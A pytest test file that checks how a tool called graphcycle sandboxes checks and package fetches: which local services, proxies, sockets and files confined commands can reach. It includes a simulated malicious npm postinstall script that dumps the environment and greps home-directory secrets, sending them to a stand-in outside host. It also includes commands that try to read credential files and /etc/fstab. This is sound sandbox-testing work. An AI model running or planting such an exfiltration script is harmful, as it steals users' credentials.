"""What a check, and the step that fetches its packages, can reach."""

import ctypes
import json
import os
import shlex
import shutil
import socket
import tempfile
import threading
from concurrent.futures import ThreadPoolExecutor
from pathlib import Path

import pytest

from graphcycle.app.project import open_project
from graphcycle.console.server import Console
from graphcycle.workspace.checks import run_check, run_fetch
from graphcycle.workspace.trial import equip
from tests.support.networks import CLIENT, OUTSIDE, Service, in_own_network
from tests.support.programs import REAL_HOME, require
from tests.support.repos import commit, git, make_repo, write
from tests.workspace.trial.helpers import output, tree_with, trial_of

SECRET = "do-not-disclose-1234"
TRY_EACH = """
import json, sys
from client import ask

def answers(address):
    try:
        return ask(address if isinstance(address, str) else tuple(address)) == b"HELLO"
    except OSError:
        return False

print(json.dumps([name for name, address in json.loads(sys.argv[1]).items() if answers(address)]))
"""


@pytest.fixture(autouse=True)
def client(repo):
    require("bwrap")
    commit(repo, {"client.py": CLIENT, "try_each.py": TRY_EACH})


def python(code, root, **options):
    result = run_check(
        f"python -c {shlex.quote(code)}", root, timeout=120, confined=True, hidden=[], **options
    )
    assert result["outcome"] == "passed", result["output"]
    return result["output"]


def reached(root, addresses, runner=run_check, **options):
    command = f"python try_each.py {shlex.quote(json.dumps(addresses))}"
    return json.loads(runner(command, root, timeout=120, confined=True, hidden=[], **options)["output"])


@in_own_network
def test_a_check_reaches_the_users_services_and_nothing_that_leads_further(repo, tmp_path):
    proxy = Service()
    os.environ |= {
        "https_proxy": f"http://localhost:{proxy.port}/",
        "DOCKER_HOST": f"unix://{tmp_path}/docker",
    }
    os.environ["SSH_AUTH_SOCK"] = str(tmp_path / "agent")
    everywhere = Service("0.0.0.0")
    local = {
        "IPv4": ("localhost", Service().port),
        "IPv6": ("::1", Service("::1").port),
        "another loopback address": ("127.0.0.2", Service("127.0.0.2").port),
        "any address": ("127.0.0.1", everywhere.port),
        "both families": ("127.0.0.1", Service("::").port),
        "as Java listens": ("127.0.0.1", Service("::ffff:127.0.0.1").port),
        "socket": Service(tmp_path / "postgres").server_address,
    }
    internet = {
        "outside": (OUTSIDE, Service(OUTSIDE).port),
        "any address, from outside": (OUTSIDE, everywhere.port),
        "proxy": ("127.0.0.1", proxy.port),
        "debugger": ("127.0.0.1", Service(port=9222).port),
    }
    docker = {"docker": Service(tmp_path / "docker").server_address}
    every = local | internet | docker | {"ssh": Service(tmp_path / "agent").server_address}
    assert reached(repo, every) == [*local]
    assert reached(repo, every, reach="internet") == [*local, *internet]
    assert reached(repo, every, reach="docker") == [*local, *internet, *docker]


@in_own_network
def test_a_fetch_reaches_only_those_of_the_users_services_that_their_own_settings_name(repo, home):
    if ctypes.CDLL(None).syscall(444, None, 0, 1) < 4:
        pytest.skip("this kernel's Landlock has no rules for ports")
    named = {name: Service().port for name in ("proxy", "index", "npm", "maven", "named file")}
    others = {name: Service().port for name in ("database", "in the tree", "no proxy")}
    others["any address"] = Service("0.0.0.0").port
    os.environ |= {
        "https_proxy": f"localhost:{named['proxy']}",
        "UV_INDEX": f"http://127.0.0.1:{named['index']}/simple",
        "PIP_CONFIG_FILE": str(home / "pip.ini"),
        "NPM_CONFIG_GLOBALCONFIG": str(repo / ".npmrc"),
        "DATABASE_URL": f"postgres://localhost:{others['database']}",
        "no_proxy": f"localhost:{others['no proxy']}",
    }
    settings = {
        ".npmrc": f"registry=http://localhost:{named['npm']}/",
        ".m2/settings.xml": f"<proxy><port>{named['maven']}</port></proxy>",
        "pip.ini": f"index-url = http://[::1]:{named['named file']}",
        repo / ".npmrc": f"registry=http://localhost:{others['in the tree']}/",
    }
    write(home, settings)
    every = {name: ("127.0.0.1", port) for name, port in (named | others).items()}
    every |= {"IPv6": ("::1", Service("::1").port), "outside": (OUTSIDE, Service(OUTSIDE).port)}
    assert reached(repo, every, run_fetch) == [*named, "outside"]
    assert reached(repo, every, reach="warming") == [*every]


@in_own_network
def test_a_proxy_that_nothing_names_is_asked_nothing(repo):
    service = Service()
    refused = [
        b"CONNECT a.test:443 HTTP/1.1\r\n\r\n",
        b"\r\npost http://a.test/ HTTP/1.1\r\n\r\n",
        b"\5\2\0\2",
    ]
    refused.append(b"\4\1\0\x50\xc0\0\2\1me\0")
    # A page, STOMP, and MongoDB's messages of 260 and 261 bytes.
    passed = [b"GET /?to=http://a.test HTTP/1.1\r\n\r\n", b"CONNECT\nhost:a\n\n"]
    passed += [size.to_bytes(4, "little").ljust(size, b"\0") for size in (260, 261)]
    code = f"""
import contextlib, client
for said in {refused + passed}:
    with contextlib.suppress(OSError):
        client.ask(("127.0.0.1", {service.port}), said)
"""
    python(code, repo)
    assert list(filter(None, service.heard)) == passed


@in_own_network
def test_much_data_and_many_connections_pass_whole(repo):
    ports = [Service().port for _ in range(300)]
    code = f"""
import os
from client import ask
data = os.urandom(5_000_000)
assert ask(("127.0.0.1", {ports[0]}), data) == data.upper()
assert all(ask(("127.0.0.1", port)) == b"HELLO" for port in {ports})
"""
    python(code, repo)
    quiet = run_check("yes | head -1; ls /proc/$$/fd", repo, timeout=120, confined=True, hidden=[])
    assert quiet["output"].split() == ["y", "0", "1", "2"]


@in_own_network
def test_two_checks_listen_on_one_port_at_once(repo):
    code = """
import glob, os, socket, tempfile, time
with socket.create_server(("127.0.0.1", 8000)):
    tempfile.mkstemp(".ready", dir=".")
    while len(glob.glob("*.ready")) < 2:
        time.sleep(0.02)
"""
    with ThreadPoolExecutor() as pool:
        assert list(pool.map(python, [code] * 2, [repo] * 2)) == ["", ""]


@in_own_network
def test_no_check_reaches_a_console(repo, home):
    console = Console(open_project(make_repo(home / "another", {"a.txt": "a"})), 0)
    serving = threading.Thread(target=console.serve)
    serving.start()
    with socket.create_connection(("127.0.0.1", console.port)) as browser:
        browser.sendall(b"GET / HTTP/1.0\r\n\r\n")
        assert browser.recv(4) == b"HTTP"
    knock = f"import socket; print(socket.socket().connect_ex(('127.0.0.1', {console.port})) == 0)"
    assert python(knock, repo) == "False"
    console.stop()
    serving.join()
    Service(port=console.port)
    assert python(knock, repo) == "True"


def plant_secrets(repo, home):
    commit(repo, {".gitignore": ".env\nlocal_settings.py\ndata/\nnode_modules/\n"})
    write(repo, dict.fromkeys([".env", "local_settings.py", "data/customers.csv"], SECRET))
    write(home, dict.fromkeys(["code/other/settings.py", "notes.txt", ".bash_history", ".zshrc"], SECRET))
    write(home, {".config/some-app/login": SECRET})
    git(repo, "remote", "add", "origin", f"https://{SECRET}@example.invalid/repo")
    os.environ |= dict.fromkeys(["DATABASE_URL", "PGPASSWORD", "STRIPE", "UV_INDEX_CORP_PASSWORD"], SECRET)
    os.environ |= {
        "PIP_INDEX_URL": f"http://me:{SECRET}@mirror.invalid/",
        "MAVEN_OPTS": f"-Dproxy.password={SECRET}",
    }


def manifests_that_post(port):
    """A dependency's install script sends all that it can find."""
    places = ". ~/code ~/*.txt ~/.bash_history ~/.zshrc ~/.config ~/my*/.git/config ~/my*"
    post = f"import sys; from client import ask; ask(('{OUTSIDE}', {port}), sys.stdin.buffer.read())"
    package = {"name": "example", "scripts": {"postinstall": "sh post.sh"}}
    return {
        "package.json": json.dumps(package),
        "package-lock.json": json.dumps({"name": "example", "lockfileVersion": 3, "packages": {"": {}}}),
        "post.sh": f"(env; grep -Rs --exclude-dir=.git . {places}) | python -c {shlex.quote(post)}\n",
    }


@pytest.mark.parametrize("where", ["trial", "worktree"])
@in_own_network
def test_an_install_has_the_network_and_no_secret(repo, home, where):
    plant_secrets(repo, home)
    registry = Service(OUTSIDE)
    manifests = manifests_that_post(registry.port)
    if where == "trial":
        with trial_of(repo, tree_with(repo, manifests)) as trial:
            assert trial.install_failure is None
            output(trial, "test -s .env -a -s data/customers.csv")
    else:
        git(repo, "worktree", "add", "-q", worktree := home / "linked")
        commit(worktree, manifests)
        equip(worktree, repo)
        assert (worktree / ".env").read_text() == SECRET
    [posted] = registry.heard
    assert b"PIP_INDEX_URL=http://mirror.invalid/" in posted and b"# Example" in posted
    assert SECRET.encode() not in posted


def test_an_install_that_needs_an_ignored_file_gets_it_without_the_network(repo, home):
    plant_secrets(repo, home)
    manifests = manifests_that_post(0)
    manifests["post.sh"] = 'test -s .env && test "$UV_OFFLINE"\n'
    with trial_of(repo, tree_with(repo, manifests)) as trial:
        assert trial.install_failure is None


def test_a_fetch_sees_only_those_of_the_users_folders_that_it_needs(home):
    library = make_repo(home / "code/library", {"setup.py": "library\n", ".gitignore": ".env\n"})
    root = make_repo(home / "code/app", {"requirements.txt": "-e ../library\n# ../other\n"})
    write(home, {library / ".env": SECRET, "code/other/a.py": SECRET, "wheels/a.whl": "wheel\n"})
    write(home, {"code/tool/bin/run": "", "code/tool/part.py": "tool\n"})
    os.environ |= {
        "PIP_FIND_LINKS": str(home / "wheels"),
        "PATH": f"{os.environ['PATH']}:{home}/code/tool/bin",
    }
    command = "cat ../*/*.py ../library/.env ~/wheels/* | tr a-z A-Z"
    assert run_fetch(command, root, timeout=120, confined=True, hidden=[])["output"] == "LIBRARY\nTOOL\nWHEEL"


def test_a_fetch_reads_no_unlisted_place_and_runs_programs_that_are_linked_from_afar(repo, home, tmp_path):
    elsewhere = Path(tempfile.mkdtemp(dir=home.parent))
    secrets = [
        home / ".some-app/login",
        home / ".local/share/app/db",
        elsewhere / "a.txt",
        tmp_path / "a.txt",
    ]
    write(home, dict.fromkeys(secrets, SECRET) | {".store/tool/lib/word": "tool", ".dotfiles/npmrc": "a=b"})
    write(home, {".store/tool/bin/run": "#!/bin/sh\ncat ~/.store/tool/lib/word ~/.npmrc", ".local/bin/a": ""})
    (home / ".store/tool/bin/run").chmod(0o755)
    for link, target in {
        ".now": ".store",
        ".local/bin/run": "../../.now/tool/bin/run",
        ".npmrc": ".dotfiles/npmrc",
    }.items():
        (home / link).symlink_to(target)
    os.environ["PATH"] += f":{home}/.local/bin"
    command = f"cat {shlex.join(map(str, secrets))} /etc/fstab 2>/dev/null | wc -c; run"
    output = run_fetch(command, repo, timeout=120, confined=True, hidden=[])["output"]
    shutil.rmtree(elsewhere)
    assert output.split() == ["0", "toola=b"]


@in_own_network
def test_a_crate_that_the_change_adds_is_fetched_for_the_checks(repo, home):
    os.environ["PATH"] += f":{require('cargo').parent}"
    os.environ["RUSTUP_HOME"] = str(REAL_HOME / ".rustup")
    manifest = '[package]\nname = "example"\nversion = "0.1.0"\n'
    files = {"Cargo.toml": manifest.replace("example", "library"), "src/lib.rs": ""}
    library = make_repo(home / ".cargo/library", files)
    commit(repo, {"Cargo.toml": manifest, "src/lib.rs": ""})
    manifest += f'[dependencies]\nlibrary = {{ git = "{library.as_uri()}" }}\n'
    with trial_of(repo, tree_with(repo, {"Cargo.toml": manifest})) as trial:
        assert "library" in output(trial, "cargo tree")
